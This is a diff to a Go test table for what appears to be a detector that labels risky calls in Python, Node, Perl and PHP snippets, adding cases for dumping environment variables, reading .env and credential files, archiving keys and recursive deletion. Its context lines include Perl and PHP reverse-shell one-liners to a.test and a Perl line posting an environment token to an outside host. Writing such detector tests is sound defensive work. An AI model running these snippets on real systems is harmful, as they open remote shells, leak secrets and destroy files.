@@ -92,7 +92,12 @@ var cases = []struct {
 	{Python, `s=socket.socket(); print(s.connect_ex(("localhost",80)) == 0); subprocess.run(["bash", "x.sh"])`, "send socket localhost; exec bash|x.sh printed"},
 	{Python, `c = sqlite3.connect("a.db"); c.cursor().execute("DROP TABLE t"); job.execute("drop it")`, "sql DROP TABLE t"},
 	{Python, `sqlite3.connect(":memory:").execute("DROP TABLE t")`, ""},
+	{Python, `print(sorted(os.environ)); print(dotenv.dotenv_values())`, "getenv *; read .env printed"},
+	{Python, `shutil.rmtree(Path(__file__).parent.parent / "build")`, "delete /shop/build -r"},
+	{Python, `c = configparser.ConfigParser(); c.read("credentials"); print(c["default"]["key"])`, "read credentials printed"},
+	{Python, `tarfile.open("a.tgz", "w:gz").add(".env"); shutil.make_archive("b", "gztar", "keys")`, "read .env -r; write a.tgz|? <[0]; read keys -r; write b.tar.gz|? <[2]"},
 
+	{Node, `import('fs').then(f => f.rmSync(__dirname + '/x')); console.log(require('./key.json').id)`, "delete /shop/tools/x; read ./key.json printed"},
 	{Node, "console.log('fs.rmSync(\"/\")', /'/.test(x)) // execSync('id')\n/* fs.unlinkSync('a') */", ""},
 	{Node, `require('fs').rmSync('src', {recursive: true, force: true})`, "delete src -r"},
 	{Node, "const {execSync: run} = require('node:child_process'); const d = 'a'\nrun(`rm -rf ${d}`, {stdio: 'inherit'})", "shell rm -rf a printed"},
@@ -129,6 +134,7 @@ var cases = []struct {
 	{Perl, `use File::Path; rmtree("$ENV{HOME}/a"); unlink "b", "c" or die`, "getenv HOME; delete /home/dev/a -r; delete b; delete c"},
 	{Perl, `my $d = "a"; system "rm -r " . $d; print qx{id}; unlink glob "*.o"`, "shell rm -r a printed; shell id printed; delete *.o glob"},
 	{Perl, `open(my $f, "<", ".env") or die; print <$f>; open F, ">>b"; print F "x"`, "read .env printed; append b|x"},
+	{Perl, `print $ENV{'A'}; print $ENV{$_} for keys %ENV`, "getenv A printed; getenv * printed"},
 	{Perl, `eval decode_base64("aWQ=")`, "decode; eval <[0]"},
 	{Perl, `LWP::UserAgent->new->post("https://a.test", {k => $ENV{T}})`, "getenv T; send http https://a.test|${T} body <[0]"},
 	{Perl, `use Socket;$i="a.test";socket(S,PF_INET,SOCK_STREAM,6);if(connect(S,sockaddr_in($p,inet_aton($i)))){open(STDIN,">&S");exec("/bin/sh -i");};`,
@@ -139,7 +145,7 @@ var cases = []struct {
 	{PHP, `$s=fsockopen("a.test",1);exec("/bin/sh -i <&3 >&3 2>&3");`, "send socket a.test; shell /bin/sh -i <&3 >&3 2>&3; serve_shell <[0]"},
 }
 
-var testOptions = Options{Home: "/home/dev", Args: []Text{{"first", true}}}
+var testOptions = Options{Home: "/home/dev", File: "/shop/tools/clean", Args: []Text{{"first", true}}}
 
 func TestCalls(t *testing.T) {
 	for _, c := range cases {
